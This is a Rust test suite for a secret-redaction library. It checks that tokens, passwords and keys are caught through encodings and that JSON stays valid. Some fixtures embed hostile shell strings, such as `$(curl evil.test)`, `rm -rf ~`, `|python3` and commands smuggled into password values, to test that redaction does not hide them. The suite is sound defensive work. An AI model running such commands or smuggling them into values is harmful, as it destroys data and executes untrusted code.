//! Secrets are found however they are wrapped, ordinary text is left alone, and JSON survives.

use std::borrow::Cow;

use base64::Engine;
use base64::prelude::BASE64_STANDARD;
use serde_json::{Value, json};
use toolbooth_risk::secrets::{Salt, Secrets, find, in_entry, redact};

// Built from parts, so that no scanner takes this file for a leak.
const TOKEN: &str = concat!("gh", "p_", "Zq81LmWx27RtKb93VnHc45YdGs60PjFa18Ue");

fn random(seed: &mut u64) -> usize {
    *seed = seed.wrapping_mul(6364136223846793005).wrapping_add(1442695040888963407);
    (*seed >> 33) as usize
}

#[test]
fn only_the_secret_is_replaced() {
    assert_eq!(redact(&format!("é TOKEN={TOKEN}.")), "é TOKEN=[redacted GitHub token].");
    assert_eq!(redact(&format!("Bearer {TOKEN}")), "Bearer [redacted GitHub token]");
    assert_eq!(redact("postgres://app:p@ss-7Qx@db/x"), "postgres://app:[redacted password in a URL]@db/x");
    assert_eq!(redact(&format!("a%20{}%20b", TOKEN.replace('_', "%5F"))), "a%20[redacted GitHub token]%20b");
    let escaped = format!(r#"["é\n\u0067{}\n"]"#, &TOKEN[1..]);
    assert_eq!(redact(&escaped), r#"["é\n[redacted GitHub token]\n"]"#);
}

#[test]
fn ordinary_text_is_borrowed_unchanged() {
    for text in [
        "",
        "commit 9c1185a5c5e9fc54612808977ee8f548b2258d31",
        "sha256:e3b0c44298fc1c149afbf4c8996fb92427ae41e4649b934ca495991b7852b855",
        "task-9c1185a5c5e9fc54612808977ee8f548b2258d31",
        "6f1e2d3c-4b5a-4978-8695-a4b3c2d1e0f9",
        "http://localhost:3000/@vite/client and ssh://git@example.com:22/a",
        "postgres://app:${DB_PASSWORD}@db/app",
        "if line == \"-----BEGIN RSA PRIVATE KEY-----\" { parse(line) }",
        "api_key = settings.OPENAI_API_KEY_FALLBACK_2",
        "apiKey: process.env.VITE_S3_UPLOAD_API_KEY",
        "Authorization: Bearer your-access-token-goes-here",
        "npm_config_registry sk-learn-compatible-estimators-and-pipelines",
        concat!("gh", "p_xxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxxx"),
        r#"{"password": {"type": "string"}} 100% C:\users\new"#,
    ] {
        assert_eq!(find(text), None, "{text}");
        assert!(matches!(redact(text), Cow::Borrowed(_)), "{text}");
    }
}

#[test]
fn an_image_is_no_secret() {
    let mut seed = 1;
    let bytes: Vec<u8> = (0..200_000).map(|_| random(&mut seed) as u8).collect();
    assert_eq!(find(&BASE64_STANDARD.encode(bytes)), None);
}

#[test]
fn stock_passwords_are_redacted_but_stop_no_call() {
    for text in ["postgres://postgres:postgres@localhost/dev", r#"{"password":"a\"b"}"#] {
        assert_eq!(find(text), None);
        assert!(redact(text).contains("[redacted password"));
    }
    assert!(find(&json!({ "password": TOKEN }).to_string()).is_some());
}

#[test]
fn wrapped_and_nested_encodings_are_seen_through() {
    let file = BASE64_STANDARD.encode(format!("{} {TOKEN}", "-".repeat(40)));
    let wrapped = format!("{}\r\n{}", &file[..76], &file[76..]);
    let nested = json!({ "body": json!({ "file": wrapped }).to_string() }).to_string();
    for text in [nested, BASE64_STANDARD.encode(&file), BASE64_STANDARD.encode(format!("x{TOKEN}"))] {
        assert_eq!(find(&text).map(|secret| secret.kind), Some("GitHub token"), "{text}");
    }
}

#[test]
fn a_private_key_that_was_cut_short_is_redacted() {
    let line = "Zq81LmWx27RtKb93".repeat(4);
    let text = format!("{}{}\n{line}\n{line}\n{}", "-----BEGIN OPENSSH ", "PRIVATE KEY-----", &line[..12]);
    assert_eq!(redact(&text), "[redacted private key]");
}

#[test]
fn stored_values_are_found_and_never_printed() {
    let secrets = Secrets::new(&["Bearer plum\"tree 42".into(), "true".into()]);
    for text in ["plum\"tree 42", r#""plum\"tree 42""#, "plum%22tree%2042", &BASE64_STANDARD.encode("aplum\"tree 42")] {
        assert_eq!(secrets.find(text).map(|secret| secret.kind), Some("stored secret"), "{text}");
    }
    assert_eq!(secrets.find("true"), None);
    assert!(secrets.find(TOKEN).is_some());
    assert_eq!(format!("{secrets:?}"), "Secrets { .. }");
}

#[test]
fn json_stays_valid_whatever_is_redacted() {
    let known = ["12345678", "nabcdefg", "ab\",\"cd\"", "de00abcd", "éé😀éé"].map(String::from);
    let secrets = Secrets::new(&known);
    let pieces =
        [TOKEN, "\n", "\\", "\"", "abcdefg", "ab", "cd", "%", "%5C", "😀", "éé", "://u:", "@h", "password\":\"", " "];
    let mut seed = 7;
    for _ in 0..2000 {
        let mut text =
            || (0..random(&mut seed) % 7).map(|_| pieces[random(&mut seed) % pieces.len()]).collect::<String>();
        let value =
            json!({ text(): [text(), text(), -9123456789.5], "password": text(), "k": json!([text()]).to_string() });
        let source = value.to_string().replace('😀', "\\ud83d\\ude00");
        let clean = secrets.redact(&source);
        assert!(serde_json::from_str::<Value>(&clean).is_ok(), "{source} became {clean}");
        assert!(!clean.contains(TOKEN) && !clean.contains("12345678"), "{clean}");
    }
}

/// As a call's arguments or result would carry it.
fn wrappings(text: &str) -> [String; 3] {
    let once = json!({ "text": format!("first line\n{text}\nlast line") }).to_string();
    [text.into(), json!({ "body": once }).to_string(), once]
}

#[test]
fn a_labelled_value_is_redacted_in_every_spelling_and_stops_no_call() {
    let anywhere = [
        "DB_PASSWORD=@",
        "export PGPASSWORD='@'",
        "DB_PASSWORD_PROD=\"@\" ./run",
        "SMTP_PASS=@",
        "SECRET_KEY=@",
        "GITHUB_TOKEN=@",
        "password: @",
        "db:\n  password: @ # the old one",
        "  - MYSQL_ROOT_PASSWORD=@",
        "- name: DB_PASSWORD\n  value: @",
        "password = @",
        "client_secret = \"@\"",
        r#"{"dbPassword": "@", "port": 1}"#,
        r#"{"apiKey":"@"}"#,
        r#"[{"name":"API_KEY","value":"@"}]"#,
        "'password' => '@',",
        "password := \"@\"",
        "os.environ[\"API_KEY\"] = \"@\"",
        "<password>@</password>",
        "<add key=\"Password\" value=\"@\"/>",
        "X-API-Key: @",
        "curl -H 'Authorization: Basic @' h",
        "User Id=sa;Password=@;Database=shop",
        "Uid=sa;Pwd=@",
        "host=db password=@ dbname=shop",
        "https://h.test/?user=a&password=@&page=2",
        "run --password @ --verbose",
        "run --api-key=@",
        "mysql -h db -uroot -p@",
        r#"["--client-secret", "@"]"#,
        "**Password:** @",
    ];
    let random_only = ["token: @", "if (x) { secret: '@' }", "Cookie: a=1; sid=@", "curl -u me:@ h", "STRIPE_KEY=@"];
    let plain = anywhere.iter().filter(|spelling| !spelling.starts_with("**")).map(|spelling| (spelling, "swordfish"));
    let mixed = anywhere.iter().flat_map(|spelling| ["hunter22", "p@ss-w0rd!", "a9&X2;7k_Q"].map(|v| (spelling, v)));
    let random = anywhere.iter().chain(&random_only).map(|spelling| (spelling, "Vq7rT2mXw9Lp"));
    let mut wrong = Vec::new();
    for (spelling, value) in plain.chain(mixed).chain(random) {
        let text = spelling.replace('@', value);
        let expected = ["password", "credential"].map(|kind| spelling.replace('@', &format!("[redacted {kind}]")));
        for (place, wrapped) in wrappings(&text).iter().enumerate() {
            let clean = redact(wrapped);
            // A command's next word keeps the rest of such a value in view.
            let is_partial =
                value.contains('&') && spelling.contains("@ ") && !spelling.contains('#') && !clean.contains(value);
            if !is_partial && !expected.iter().any(|expected| wrappings(expected)[place] == clean) {
                wrong.push(format!("{wrapped} became {clean}"));
            }
            assert_eq!((find(wrapped), redact(&clean)), (None, clean.clone()), "{wrapped}");
        }
    }
    assert!(wrong.is_empty(), "{}", wrong.join("\n"));
    assert_eq!(redact(r#"{"password": "correct horse"}"#), r#"{"password": "[redacted password]"}"#);
    assert_eq!(redact(r#"{"password": 123456}"#), r#"{"password": "[redacted password]"}"#);
    assert_eq!(redact(r#"{"password": "rock&roll"}"#), r#"{"password": "[redacted password]"}"#);
    assert_eq!(redact(&BASE64_STANDARD.encode("PORT=1\nDB_PASSWORD=hunter22\n")), "[redacted password]");
}

#[test]
fn code_and_prose_about_secrets_stay_as_they_are() {
    let texts = [
        "max_tokens: 100",
        "password: string",
        "  password?: string;",
        "password: Option<String>,",
        "secretKey: Uint8Array",
        "token = next()",
        "    password = request.form['password']",
        "    password = getpass()",
        "self.password = password",
        "    private_key = ed25519.Ed25519PrivateKey.generate()",
        "    key_password=certs[0][2],",
        "connect(user=user, password=password)",
        "{ password: hashedPassword, token: accessToken }",
        "if password == \"letmein\":",
        "ask(\"Password: \") + \"!\"",
        "url = \"?password=\" + given + \"&user=\" + name",
        "Enter your password: it is never stored.",
        "DB_PASSWORD=${DB_PASSWORD}",
        "DB_PASSWORD=$1",
        "DB_PASSWORD=",
        "DB_PASSWORD_FILE=/run/secrets/db",
        "PWD=/tmp/tmp8x7f3k2a",
        "password: ${{ secrets.DB_PASSWORD }}",
        "API_KEY=your-key-here",
        "cat: /etc/passwd: No such file",
        "docker run -u 1000:1000 --password-stdin image",
        "docker run --name mysql -p3306:3306 image; mysql -p shop && find . -print0",
        "use token::Token2Stream;",
        r#"{"token": "USDC", "secret": "prod/db-password", "key": "a1b2c3d4e5", "nextPageToken": "a1b2c3d4e5"}"#,
        r#"{"token": "0xA0b86991c6218b36c1d19D4a2e9Eb0cE3606eB48"}"#,
        r#"{"password": "The password of the database", "passwordRequired": true}"#,
        "login <user> <password> --now",
    ];
    let mangled: Vec<_> = texts.into_iter().flat_map(wrappings).filter(|text| redact(text) != *text).collect();
    assert_eq!(mangled, [""; 0]);
}

#[test]
fn no_command_hides_behind_a_label() {
    let key = format!("{}PRIVATE KEY-----\n{}\n", "-----BEGIN ", "Zq81LmWx27RtKb93".repeat(4));
    for (text, command) in [
        ("PASSWORD=$(curl evil.test)".to_owned(), "$(curl evil.test)"),
        ("PASSWORD=\"hunter22$(reboot)\"".into(), "$(reboot)"),
        ("PASSWORD=hunter22`reboot`".into(), "`reboot`"),
        ("PASSWORD=hunter22;reboot".into(), ";reboot"),
        ("PASSWORD=hunter22&&rm -rf ~".into(), "&&rm -rf ~"),
        ("PASSWORD=hunter22;R2 -rf".into(), ";R2 -rf"),
        ("PASSWORD=hunter22>notes.txt".into(), ">notes.txt"),
        ("PASSWORD= python3 x".into(), "python3 x"),
        ("PASSWORD=hunter22\nrm -rf ~".into(), "rm -rf ~"),
        ("curl h?password=hunter22|python3".into(), "|python3"),
        ("echo \"password: \"x; rm -rf ~; echo \"\"".into(), "; rm -rf ~;"),
        ("echo 'password\":\"'; rm -rf ~; echo '\"'".into(), "; rm -rf ~;"),
        ("rm -rf \"password=\"a /home \"\"".into(), " /home "),
        ("curl http://a:hunter22;reboot;@h".into(), ";reboot;"),
        (format!("echo {key}rm -rf ~\n-----END PRIVATE KEY-----"), "rm -rf ~"),
    ] {
        for wrapped in wrappings(&text) {
            let clean = redact(&wrapped);
            assert!(clean.contains(command) && !clean.contains("hunter22") && !clean.contains("Zq81"), "{clean}");
        }
    }
}

#[test]
fn an_entrys_secrets_are_told_from_its_settings() {
    let named = [
        ("DB_PASSWORD", "swordfish"),
        ("Authorization", "Bearer plum-tree"),
        ("AUTH_HEADER", "abcd1234"),
        ("DATABASE_URL", "postgres://app:p%40ss9word@db/shop"),
        ("CONNECTION", "Server=db;Password=in-string;"),
        ("API_KEY", "${KEY:-fallback}"),
        ("POSTGRES_PASSWORD", "postgres"),
        ("GITHUB_TOKEN", "${env:GITHUB_TOKEN}"),
        ("AUTH_PROVIDER", "keycloak"),
        ("SORT_KEY", "created_at"),
        ("PWD", "/home/me/shop"),
        ("SSH_AUTH_SOCK", "/tmp/ssh-a1b2c3d4/agent.1"),
        ("GIT_COMMIT", "9c1185a5c5e9fc54612808977ee8f548b2258d31"),
    ];
    let words = "run|--token|after-flag|--env=PASSWORD=in-the-middle|-H|X-Key: in1header|--port|808080|\
        https://h.test/s/Zm9v1YmFy2YmF6cXV4Zm9v3YmFy/mcp?profile=standard&key=in-a-query";
    let found = in_entry(named, &words.split('|').map(String::from).collect::<Vec<_>>());
    let wanted = "Zm9v1YmFy2YmF6cXV4Zm9v3YmFy abcd1234 after-flag fallback in-a-query in-string in-the-middle in1header \
        p%40ss9word p@ss9word plum-tree swordfish";
    assert_eq!(found.join(" "), wanted);
    let named = [("DATABASE", "root:Hazel6Viper@tcp(db:3306)/app"), ("DSN", "app:Birch4Otter@db/shop")];
    let found = in_entry(named, &["/usr/bin/mariadb", "-u", "root", "-pAspen2Raven"].map(String::from));
    assert_eq!(found, ["Aspen2Raven", "Birch4Otter", "Hazel6Viper", "app:Birch4Otter@db/shop"]);
}

#[test]
fn a_seen_value_is_redacted_by_itself_or_its_digest_and_stops_no_call() {
    let (salt, value) = (Salt([7; 32]), "plum\"tree 42");
    let at_hand = Secrets::default().with_seen(&[value, "pin42"]);
    let remembered = Secrets::default().with_digests(salt, Vec::from_iter(salt.digest(value.as_bytes())));
    for secrets in [&at_hand, &remembered] {
        for text in [value, r#"plum\"tree 42"#, "plum%22tree%2042", &BASE64_STANDARD.encode(value)] {
            assert_eq!(secrets.redact(&format!("<{text}>")), "<[redacted server secret]>");
            assert_eq!(secrets.find(text), None);
        }
        assert_eq!(secrets.redact("plum\"tree 43"), "plum\"tree 43");
    }
    assert_eq!(at_hand.redact("pin42, spin42"), "[redacted server secret], spin42");
}

#[test]
fn no_cut_leaves_part_of_a_long_secret() {
    let long = |start: &str| (0..2500).map(|number| format!("{start}{number}")).collect::<String>();
    let (stored, remembered, salt) = (long("Zq8xStored"), long("Zq8xRemembered"), Salt([7; 32]));
    let digests = Vec::from_iter(salt.digest(remembered.as_bytes()));
    let known = Secrets::new(std::slice::from_ref(&stored)).with_digests(salt, digests);
    let escaped: String = stored.bytes().map(|byte| format!("%{byte:02X}")).collect();
    let key =
        format!("{}PRIVATE KEY-----\n{}", "-----BEGIN ", format!("{}\n", "Zq8xLmWx27RtKb93".repeat(4)).repeat(400));
    let token = format!("eyJhbGciOiJIUzI1NiJ9.eyJ{}.{}", long("Zq8x"), "Zq8xLmWx27RtKb93");
    let labelled = format!("\"password\": \"{}\"", long("Zq8x"));
    let unknown = Secrets::default();
    for (secrets, secret) in [&stored, &remembered, &escaped]
        .map(|secret| (&known, secret))
        .into_iter()
        .chain([&key, &token, &labelled].map(|secret| (&unknown, secret)))
    {
        let text = format!("{}{secret} end", "word ".repeat(100));
        for limit in [530, 2000, 20_000] {
            let kept = secrets.redact_start(&text, limit, true);
            assert!(kept.starts_with("word ") && kept.contains("[redacted") && kept.len() <= limit, "{kept:.600}");
            let of_a_start = secrets.redact_start(&text[..limit.min(text.len())], limit, false);
            for kept in [kept, of_a_start] {
                assert!(!kept.contains("Zq8x") && !kept.contains("%5A"), "{kept:.600}");
            }
        }
    }
}

#[test]
fn text_made_of_labels_neither_panics_nor_breaks_json() {
    let pieces =
        "password|token|Cookie|value|name|--secret|-u|=|:|>|<|</|\"|'|\\|;|&|$(|`|,| |\n|é|a9Z8y7X6|Bearer |%3D|.";
    let pieces: Vec<_> = pieces.split('|').collect();
    let mut seed = 3;
    for _ in 0..5000 {
        let text: String = (0..random(&mut seed) % 12).map(|_| pieces[random(&mut seed) % pieces.len()]).collect();
        redact(&text);
        let source = json!({ &text: text }).to_string();
        assert!(serde_json::from_str::<Value>(&redact(&source)).is_ok(), "{source}");
    }
}

#[test]
fn the_keys_in_the_manuals_of_aws_stop_no_call() {
    let login =
        |id: &str, key: &str| format!("aws_access_key_id = AK{id}\naws_secret_access_key = wJalrXUtnFEMI/{key}");
    assert_eq!(find(&login("IAIOSFODNN7EXAMPLE", "K7MDENG/bPxRfiCYEXAMPLEKEY")), None);
    let kinds = Secrets::default().kinds(&login("IAIOSFODNN7Q7RZK2M", "K7MDENG/bPxRfiCYq7RzK2mWx9"));
    assert_eq!(kinds, ["AWS access key", "AWS secret key"]);
}
